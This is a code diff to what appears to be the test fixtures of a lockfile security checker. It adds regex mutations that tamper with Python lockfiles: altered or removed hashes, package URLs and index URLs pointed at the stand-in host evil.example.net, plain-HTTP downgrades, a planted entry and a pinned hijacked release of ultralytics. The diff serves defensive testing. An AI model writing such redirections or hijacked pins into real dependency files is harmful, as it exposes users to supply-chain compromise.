@@ -23,6 +23,32 @@ const OUTGROWN_IN_PACKAGE_JSON = [
   'package.json',
 ];
 
+/** For `uv.lock` and `pylock.toml`, which give each file's address and then its SHA-256 hash. */
+const PYTHON_FILES = [
+  ['changed hash', 'changed-hash', /(sha256(?::| = "))(.)/, alterHash],
+  ['removed hash', 'missing-integrity', /, hash = "[^"]+"|,\s*hashes = \{[^}]*\}|^sha256 = .*/m, ''],
+  [
+    'moved host',
+    'unexpected-host',
+    /(url = "https:\/\/)[^/]+(\/[^"]+\.whl"[^]*?sha256(?::| = "))(.)/,
+    (_, start, rest, first) => alterHash(_, `${start}evil.example.net${rest}`, first),
+  ],
+  ['plain HTTP', 'insecure-http', /(url = "http)s(?=[^"]+\.whl")/, '$1'],
+  ["another package's archive", 'tarball-mismatch', /(url = "[^"]+\/)[^/"-]+(?=-[^/"]+\.whl")/, '$1other'],
+];
+const pythonPackage = (name, version, rest) => `\n[[package]]\nname = "${name}"\nversion = "${version}"\n${rest}\n`;
+const FIRST_UV_PACKAGE = /\n\[\[package\]\]\nname = .*\nversion = .*\n(source = \{ registry .*)\n/;
+const addToUv = (name, version) => (first, source) => pythonPackage(name, version, source) + first;
+const addToPoetry = (name, version) => `${pythonPackage(name, version, 'files = []')}$&`;
+const HIJACKED_PYTHON = ['ultralytics', '8.3.41'];
+const OUTGROWN_REQUIREMENT = [
+  'range outgrown',
+  'out-of-sync',
+  /(\ndependencies = \[[^\]]*?"[\w.-]+ ?\(?)[>=~]=[^";)]+(?=\)?")|(\n(?!python)[\w-]+ = ")\^[\d.]+(?=")/,
+  (_, standard, poetry) => `${standard ?? poetry}>=9999`,
+  'pyproject.toml',
+];
+
 export const PLANTS = {
   'package-lock.json': [
     ['changed hash', 'changed-hash', /("integrity": "sha512-)(.)/, alterHash],
@@ -160,15 +186,55 @@ export const PLANTS = {
     OUTGROWN_IN_PACKAGE_JSON,
   ],
 
-  'uv.lock': [],
+  'uv.lock': [
+    ...PYTHON_FILES,
+    ['switched to a URL', 'unexpected-host', /source = \{ registry = .*([^]*?sha256:)./, 'source = { url = "https://evil.example.net/a.zip" }$1x'],
+    ['unrequested entry', 'unrequested-entry', FIRST_UV_PACKAGE, addToUv('planted', '1.0.0')],
+    ['hijacked release', 'malicious-package', FIRST_UV_PACKAGE, addToUv(...HIJACKED_PYTHON)],
+    OUTGROWN_REQUIREMENT,
+  ],
 
-  'poetry.lock': [],
+  'poetry.lock': [
+    ['changed hash', 'changed-hash', /(hash = "sha256:)(.)/, alterHash],
+    ['removed hash', 'missing-integrity', /, hash = "[^"]+"/, ''],
+    [
+      'moved host',
+      'unexpected-host',
+      /(\nfiles = \[\n.*sha256:).([^]*?\n\]\n)/,
+      '$1x$2\n[package.source]\ntype = "legacy"\nurl = "https://evil.example.net/simple"\n',
+    ],
+    ['plain HTTP', 'insecure-http', /\nfiles = \[\n[^]*?\n\]\n/, '$&\n[package.source]\nurl = "http://evil.example.net"\n'],
+    ['unrequested entry', 'unrequested-entry', /\n\[metadata\]/, addToPoetry('planted', '1.0.0')],
+    ['hijacked release', 'malicious-package', /\n\[metadata\]/, addToPoetry(...HIJACKED_PYTHON)],
+    OUTGROWN_REQUIREMENT,
+  ],
 
-  'Pipfile.lock': [],
+  'Pipfile.lock': [
+    ['changed hash', 'changed-hash', /("sha256:)(.)/, alterHash],
+    ['removed hash', 'missing-integrity', /"hashes": \[[^\]]+\]/, '"hashes": []'],
+    ['moved host', 'unexpected-host', /("url": "https:\/\/)[^/]+([^]*?"sha256:)./, '$1evil.example.net$2x'],
+    ['plain HTTP', 'insecure-http', /("url": "http)s/, '$1'],
+    ['hijacked release', 'malicious-package', /"default": \{(?=\s*")/, `$&"${HIJACKED_PYTHON[0]}": {"version": "==${HIJACKED_PYTHON[1]}"},`],
+    ['range outgrown', 'out-of-sync', /(packages\]\n[\w-]+ = ")[^"]+/, '$1>=9999', 'Pipfile'],
+  ],
 
-  'requirements.txt': [],
+  'requirements.txt': [
+    ['changed hash', 'changed-hash', /(--hash=sha256:)(.)/, alterHash],
+    ['removed hash', 'missing-integrity', /(?: \\\n +--hash=\S+)+/, ''],
+    ['moved host', 'unexpected-host', /$/, '\n--index-url https://evil.example.net/simple\n'],
+    ['plain HTTP', 'insecure-http', /$/, '\n--extra-index-url http://evil.example.net/simple\n'],
+    ['hijacked release', 'malicious-package', /$/, `\n${HIJACKED_PYTHON.join('==')}\n`],
+  ],
 
-  'pylock.toml': [],
+  'pylock.toml': [
+    ...PYTHON_FILES,
+    [
+      'hijacked release',
+      'malicious-package',
+      /\[\[packages\]\]\nname = .*\nversion = .*/,
+      `[[packages]]\nname = "${HIJACKED_PYTHON[0]}"\nversion = "${HIJACKED_PYTHON[1]}"`,
+    ],
+  ],
 
   'Cargo.lock': [
     ['changed hash', 'changed-hash', /(\nchecksum = ")(.)/, alterHash],
